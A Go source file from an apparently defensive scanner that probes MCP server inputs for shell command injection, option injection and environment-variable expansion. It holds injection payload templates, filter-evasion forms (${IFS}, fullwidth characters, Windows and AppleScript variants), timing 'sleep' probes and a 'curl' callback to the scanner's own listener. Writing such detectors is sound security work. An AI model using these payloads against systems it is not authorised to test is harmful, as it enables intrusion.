package inject

import (
	"context"
	"fmt"
	"regexp"
	"strings"
	"time"

	"github.com/mcpvigil/mcpvigil/active/internal/probe"
	"github.com/mcpvigil/mcpvigil/record"
)

// Each form works bare and within either kind of quote. One that ends the
// server's command closes its stdin, so that it does not wait for input, and comments out the rest.
const (
	substituted = `^$(@)'$(@)'`
	backquoted  = "^`@`'`@`'"
	separated   = `^ </dev/null;@ #' </dev/null;@ #" </dev/null;@ #`
	piped       = `^ </dev/null|@ #' </dev/null|@ #" </dev/null|@ #`

	sleepUnit = 900 * time.Millisecond
)

func (s *site) printf() (code, result string) {
	number := s.between(1<<28, 1<<31)
	return fmt.Sprintf("printf mv%%xq %d", number), fmt.Sprintf("mv%xq", number)
}

func (s *site) shell(ctx context.Context) {
	s.anyFormEvaluates(ctx, "a shell ran it", s.printf, substituted, separated)
}

// filteredShell tries what lists of forbidden characters tend to miss, and other shells.
func (s *site) filteredShell(ctx context.Context) {
	const message = "a shell ran it"
	spaceless := func() (string, string) {
		code, result := s.printf()
		return strings.ReplaceAll(code, " ", "${IFS}"), result
	}
	windows := func() (string, string) {
		number := s.between(1<<28, 1<<30)
		return fmt.Sprintf("set /a 0x%x+0%o", number, number), fmt.Sprint(2 * number)
	}
	if ending := s.ending(); ending != "" && s.anyFormEvaluates(ctx, message, s.printf, substituted+ending, separated+ending) {
		return
	}
	_ = s.arithmetic(ctx, message) || s.anyFormEvaluates(ctx, message, s.printf, backquoted, piped, "^ </dev/null\n@ #", "^ </dev/null&@ #", "^＄（@）", `^"&(do shell script "@")&"`) ||
		s.anyFormEvaluates(ctx, message, spaceless, substituted) ||
		s.anyFormEvaluates(ctx, message, windows, `^"&@&rem "&@&rem `)
}

// arithmetic is for a field that is too short for a command.
func (s *site) arithmetic(ctx context.Context, message string) bool {
	const roomy = 100
	forms := []string{"$((#A*#B))"}
	if s.field.Shape.Count("maxLength", roomy) < roomy {
		forms = append(forms, "'$((#A*#B))'")
	}
	for _, form := range forms {
		payload, observed, proved := s.evaluates(ctx, func() computation {
			c := s.product(form)
			c.payload, c.neutral = s.base+c.payload, s.base+strings.Replace(c.payload, "$", "$ ", 1)
			return c
		})
		if proved {
			s.report(probe.Problem{Message: message}, payload, observed)
			return true
		}
	}
	return false
}

func (s *site) blindShell(ctx context.Context) {
	if listener := s.Scan.Callbacks; listener != nil {
		// The path is computed, so a tool that merely visits links does not count.
		code, result := s.printf()
		payload := s.fill(substituted, "curl -sm2 "+listener.URL("$("+code+")"))
		s.send(ctx, payload)
		s.await(func() bool { return listener.Hit(result) }, payload, "a shell ran it, and showed no output")
	}
	s.sleeps(ctx, substituted)
}

func (s *site) filteredBlindShell(ctx context.Context) {
	if s.sleeps(ctx, separated, backquoted, piped); s.ending() != "" {
		s.sleeps(ctx, substituted+s.ending())
	}
}

func (s *site) sleeps(ctx context.Context, forms ...string) {
	for _, form := range forms {
		if !s.isProved(s.rule) {
			s.delays(ctx, "a shell ran it, and showed no output", sleepUnit, func(seconds int) string { return s.fill(form, fmt.Sprint("sleep ", seconds)) })
		}
	}
}

var (
	banner = regexp.MustCompile(`(?im)^.{0,60}?\b[a-z][\w.+-]*\)?,? (?:version:? |v)?\d+\.\d+.*$`)
	// onlyPrints are the programs that have no option with which to do harm.
	onlyPrints   = regexp.MustCompile(`\b(?:echo|printf|true|basename|dirname|expr) \(`)
	parserSays   = regexp.MustCompile(`(?i)\b(?:unrecogni[sz]ed|unknown|invalid|illegal|bad|no such|unexpected) (?:long )?(?:option|argument|flag|switch|predicate)|flag provided but not defined|option \S+ (?:is unknown|not recognized)`)
	pointsToHelp = regexp.MustCompile(`(?i)\busage:|--help|\bfatal:`)
)

// option sends options that only print. A server that refuses every leading
// dash in a parser's words is told apart by its refusing the real options too.
func (s *site) option(ctx context.Context) {
	prefixes := []string{""}
	if !s.MayWrite && !s.field.Role.IsAddress() {
		prefixes = append(prefixes, s.base+" ")
	}
	for _, prefix := range prefixes {
		version := s.send(ctx, prefix+"--version")
		line := banner.FindString(version.text)
		printed := line != "" && !strings.Contains(line, "--version") && !strings.Contains(s.Control, line)
		if !printed && !parserSays.MatchString(version.text) {
			if !version.OK() && !s.MayWrite && prefix == "" && s.acceptsQuietly(ctx) {
				return
			}
			continue
		}
		madeUp := "--" + s.word()
		unknown := s.send(ctx, prefix+madeUp)
		bare := prefix + "version"
		if s.MayWrite {
			bare = s.base + "-version" // a file may be named "version"
		}
		if printed && !strings.Contains(unknown.text, line) && strings.Contains(s.send(ctx, prefix+"--version").text, line) &&
			!strings.Contains(s.send(ctx, bare).text, line) {
			problem := probe.Problem{Message: "a program read it as an option"}
			if onlyPrints.MatchString(line) {
				problem.Severity = record.SeverityLow
			}
			s.report(problem, prefix+"--version", "got: "+line+"\nwhich neither the bare word nor a made-up option gives")
			return
		}
		if parserSays.MatchString(unknown.text) && pointsToHelp.MatchString(unknown.text) && s.acceptsOption(ctx, prefix, unknown, madeUp) {
			return
		}
	}
}

// acceptsQuietly is for a server that hides its program's errors: a real option
// succeeds, while the same letters misspelt, or without the dashes, fail.
func (s *site) acceptsQuietly(ctx context.Context) bool {
	const option = "--no-color"
	for range 3 {
		if !s.send(ctx, option).OK() {
			return false
		}
		for _, control := range []string{"--no-" + s.word()[:5], option[2:]} {
			if got := s.send(ctx, control); got.OK() || got.Err != nil {
				return false
			}
		}
	}
	s.report(probe.Problem{Message: "a program read it as an option"}, option, "it succeeded three times, while a made-up option and the bare word failed")
	return true
}

// acceptsOption looks for a real option that is treated otherwise than a made-up one.
func (s *site) acceptsOption(ctx context.Context, prefix string, unknown answer, madeUp string) bool {
	options := []string{"--no-color", "--quiet", "--verbose", "--help"}
	if s.MayWrite {
		// An option that lets the program run leaves it without its operand: "git clean -f --quiet" cleans everything.
		options = []string{"--help"}
	}
	for _, option := range options {
		if got := s.send(ctx, prefix+option); got.Err == nil && !parserSays.MatchString(got.text) && !parserSays.MatchString(s.send(ctx, prefix+madeUp[2:]).text) {
			s.report(probe.Problem{Message: "a program read it as an option"}, prefix+madeUp,
				"got: "+around(unknown.text, parserSays.FindString(unknown.text))+"\nwhile "+option+" was accepted")
			return true
		}
	}
	return false
}

var searchPath = regexp.MustCompile(`(?i)/usr/(?:local/)?s?bin[:/\s]|:/bin\b|\\system32;`)

func (s *site) environment(ctx context.Context) {
	const form = "-${@}-%@%-"
	payload := s.base + strings.ReplaceAll(form, "@", "PATH")
	found := searchPath.FindString(s.send(ctx, payload).text)
	if found == "" || searchPath.MatchString(s.Control) {
		return
	}
	for _, neutral := range []string{strings.ReplaceAll(form, "@", "PTAH"), "-PATH-PATH-"} {
		if got := s.send(ctx, s.base+neutral); got.Err != nil || searchPath.MatchString(got.text) {
			return
		}
	}
	s.report(probe.Problem{Message: "a variable's name was replaced by its value"}, payload, "got a search path, with "+found+" in it, which another name does not give")
}
